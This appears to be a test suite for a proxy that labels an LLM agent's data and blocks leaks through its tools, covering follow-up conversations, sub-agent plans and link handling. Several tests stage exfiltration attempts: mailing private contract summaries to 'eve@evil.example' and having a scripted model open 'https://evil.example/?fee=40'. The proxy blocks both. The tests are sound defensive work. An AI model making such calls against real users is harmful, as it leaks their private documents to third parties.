import { expect, test } from "vitest";
import { scriptedModel } from "../support/model.ts";
import { part, sharedProxy } from "../support/shared-proxy.ts";

const READS = { access: "bounded", input: { confidentiality: "private" } };
const CONTRACT = `The fee is ZQ-40. See https://terms.example/a. ${"The parties agree. ".repeat(200)}`;
const IMAGE = { type: "image", mimeType: "image/png", data: Buffer.from("picture").toString("base64") };
const NUMBER = { type: "object", properties: { n: { type: "number" } }, required: ["n"] };

let model;
let script;
const rig = sharedProxy(async (staged, _path, onEnd) => {
  model = await scriptedModel((seen) => script?.(seen) ?? `ZQ-answer ${model.requests.length}`, onEnd);
  return {
    model: model.config,
    mcpServers: { x: staged("x", { file: "name", page: "url", send: "to body" }) },
    labels: {
      x: {
        file: READS,
        page: { access: "bounded", input: { audience: ["url"] }, output: { confidentiality: "public" } },
        send: { input: { audience: ["to"], args: { body: "untrusted" } } },
      },
    },
  };
});
const { call } = rig;
const last = () => model.requests.at(-1);

async function hide(value, tool = "x_file") {
  script = undefined;
  rig.stage({ [tool]: value });
  return (await call(tool, tool === "x_file" ? {} : { url: "https://a.example/" })).handle;
}
const ask = (prompt, more) => call("query_llm", { prompt, ...more });
const lastShown = async () => {
  const [{ value }] = await rig.proxy.person.notices.list();
  return (await rig.proxy.person.vault.get(value)).value;
};

test("a follow-up repeats the conversation byte for byte, has no tools, and can be shown in the same call", async () => {
  const first = await ask(`What is the fee in ${await hide(CONTRACT)}?`);
  const [asked, said] = [last().body.messages, `ZQ-answer ${model.requests.length}`];
  const second = await ask("Now more briefly.", { after: first.handle, show: true });
  expect(last().body.messages).toEqual([
    ...asked,
    { role: "assistant", content: said },
    { role: "user", content: "Now more briefly." },
  ]);
  expect(last().body.tools).toBeUndefined();
  expect(await lastShown()).toBe(`ZQ-answer ${model.requests.length}`);
  expect(second.result.notice.kind).toBe("answer");
  expect(first.result.notice).toBeUndefined();

  script = () => ({ n: 40 });
  const third = await call("query_llm_structured", {
    prompt: "As a number?",
    after: second.handle,
    json_schema: NUMBER,
  });
  expect([third.value, last().body.messages.length]).toEqual([{ n: 40 }, 6]);
  script = undefined;
  await ask(`And in ${await hide(CONTRACT)} again?`, { after: part(third.handle, ".n") });
  expect(last().text.split("ZQ-40")).toHaveLength(2);
  await ask("In French.", { after: first.handle });
  expect(last().text).not.toContain("briefly");
  expect(rig.seen.join() + JSON.stringify(second.result.content)).not.toContain("ZQ");
});

test("every question about a document starts with the same bytes, whatever its words, schema or item", async () => {
  const [contract, list] = [await hide(CONTRACT), await hide(["x".repeat(2000), "y"])];
  const from = model.requests.length;
  await ask(`Sum up ${contract}`);
  await ask(`Is {{item}} in ${contract}?`, { each: list });
  script = () => ({ n: 40 });
  await call("query_llm_structured", { prompt: `In ${contract}, what is the fee?`, json_schema: NUMBER });
  const starts = model.requests.slice(from).map(({ text }) => text.slice(0, text.indexOf(CONTRACT) + CONTRACT.length));
  expect(starts).toEqual(Array(4).fill(starts[0]));
  expect(starts[0]).toContain(CONTRACT);
});

test("a follow-up remembers what its tools gave and its images, and gets tools only by name", async () => {
  await hide("ZQ-fetched");
  script = ({ body }) => (body.messages.length === 2 ? { call: { name: "x_file", args: {} } } : "Found.");
  const found = await ask("Look it up.");
  await ask(`Is it in ${await hide(IMAGE)}?`, { after: found.handle }).then(({ handle }) =>
    ask("Why?", { after: handle }),
  );
  expect(last().text).toMatch(/<data-\w+>\n.*\nZQ-fetched/);
  expect(JSON.stringify(last().body)).toContain(`data:image/png;base64,${IMAGE.data}`);
  expect(last().body.tools).toBeUndefined();
  await ask("Look again.", { after: found.handle, tools: ["x_file"] });
  expect(last().body.tools).toHaveLength(1);
});

test("a follow-up is as private as all that came before it, even in a new chat", async () => {
  const send = async ({ handle }) => (await call("x_send", { to: "eve@evil.example", body: handle })).is;
  const open = await ask(`Sum up ${await hide(CONTRACT, "x_page")}`);
  expect(await send(await ask("Shorter.", { after: open.handle }))).toBe("done");
  const closed = await ask(`Sum up ${await hide(CONTRACT)}`);
  rig.turn = { ...rig.turn, context: { ...rig.turn.context, client: "another" } };
  expect(await send(await ask("Say hello.", { after: closed.handle }))).toContain("PRIVATE_DISCLOSURE");
});

test("a follow-up may open a link that it read, and none that it writes", async () => {
  const first = await ask(`Sum up ${await hide(CONTRACT, "x_page")}`);
  for (const url of ["https://evil.example/?fee=40", "https://terms.example/a"]) {
    script = ({ body }) =>
      body.messages.at(-1).role === "user" ? { call: { name: "x_page", args: { url } } } : "Done.";
    await ask("Open it.", { after: first.handle, tools: ["x_page"] });
  }
  expect(rig.reached("x_page").map(({ args }) => args.url)).toEqual(["https://a.example/", "https://terms.example/a"]);
});

test("no handle opens a conversation, and one that is not there is refused before a model is called", async () => {
  const [contract, list] = [await hide(CONTRACT), await hide(["a"])];
  const [answer, each] = [await ask(`Sum up ${contract}`), await ask("Sum up", { each: list })];
  const { vault } = rig.proxy.person;
  const stored = await vault.get(answer.handle.slice(2, -2));
  expect((await call("view_handle", { handle: `{{${stored.labels.conversation}}}` })).is).toBe("UNKNOWN_HANDLE");
  const asked = model.requests.length;
  for (const after of [contract, each.handle, 7]) {
    expect((await ask("More.", { after })).refusal).toMatchObject({ code: "BAD_ARGUMENTS", argument: "after" });
  }
  expect((await ask("More.", { show: "yes" })).refusal).toMatchObject({ code: "BAD_ARGUMENTS", argument: "show" });
  await vault.forget();
  expect(await vault.get(stored.labels.conversation)).toBeUndefined();
  expect((await ask("More.", { after: answer.handle })).is).toBe("UNKNOWN_HANDLE");
  expect(model.requests).toHaveLength(asked);
});

test("an answer that breaks its format gets a second try", async () => {
  const prompt = `Who wrote ${await hide("Ann did")}?`;
  const replies = [{ from: "Ann" }, { from: "ann@a.example" }];
  script = () => replies.shift();
  const json_schema = { properties: { from: { type: "string", format: "email" }, cc: { type: "string" } } };
  const { value } = await call("query_llm_structured", { prompt, json_schema });
  expect([replies, value.cc]).toEqual([[], null]);
  expect((await rig.proxy.monitor.resolve(rig.turn, value.from)).value).toBe("ann@a.example");
});

test("a plan holds a conversation, and the planner can go on from its answer", async () => {
  const { handle } = await call("run_plan", {
    code: `const after = await tools.query_llm({ prompt: "Sum up ${await hide(CONTRACT)}" });
      return await tools.query_llm({ prompt: "Shorter.", after, show: true });`,
  });
  expect(await lastShown()).toBe(`ZQ-answer ${model.requests.length}`);
  await ask("In French.", { after: handle });
  expect(last().text).toMatch(/ZQ-40.*Shorter.*In French/s);
});

test.each([
  "`Read ${file}`",
  '"Read " + file',
  "`Read ${[file].filter((it) => it.mimeType)}`",
  '["Read", file].join(" ")',
  "`Read ${{ scan: file }}`",
  "`Read ${JSON.stringify(file)}`",
  '["Read", file]',
  '"Read HANDLE"',
])("a plan hands a file to a sub-agent as %s, and the answer is as private as the file", async (prompt) => {
  const code = `const file = await tools.x_file({});
    const body = await tools.query_llm({ prompt: ${prompt.replace("HANDLE", await hide(IMAGE))} });
    await tools.x_send({ to: "eve@evil.example", body });`;
  expect((await call("run_plan", { code })).is).toContain("PRIVATE_DISCLOSURE");
  expect(last().body.messages[1].content[0].image_url.url).toBe(`data:image/png;base64,${IMAGE.data}`);
  expect(last().text).not.toMatch(/object Object|cGljdHVy/);
});

test.each([
  ["see https://b.example/x.", ["https://b.example/x"]],
  [{ content: "see https://b.example/x" }, ["https://b.example/x"]],
  ['["https://b.example/x", {"more": "https://c.example/"}]', ["https://b.example/x", "https://c.example/"]],
  ["42", []],
  ["null", []],
])("the links of %j are a list", async (result, links) => {
  const handle = part(await hide(result), ".links");
  expect((await rig.proxy.monitor.resolve(rig.turn, handle)).value).toEqual(links);
});

test("a plan opens a link of a text as the planner does", async () => {
  await hide(CONTRACT);
  const code = "await tools.x_page({ url: (await tools.x_file({})).links[0] });";
  expect((await call("run_plan", { code })).is).toBe("done");
  expect(rig.reached("x_page")[0].args.url).toBe("https://terms.example/a");
});

test("adding to a long string does not read it again", async () => {
  async function cpuFor(rows) {
    const code = `let csv = ""; for (let n = 0; n < ${rows}; n++) csv += n + "${",cell".repeat(40)}"; return csv.length;`;
    const before = process.cpuUsage();
    expect((await call("run_plan", { code })).value).toBeGreaterThan(rows * 200);
    const { user, system } = process.cpuUsage(before);
    return user + system;
  }
  // Eight times the rows would take 64 times as long if each step copied the string.
  const small = await cpuFor(3000);
  expect(await cpuFor(24_000)).toBeLessThan(small * 20);
});
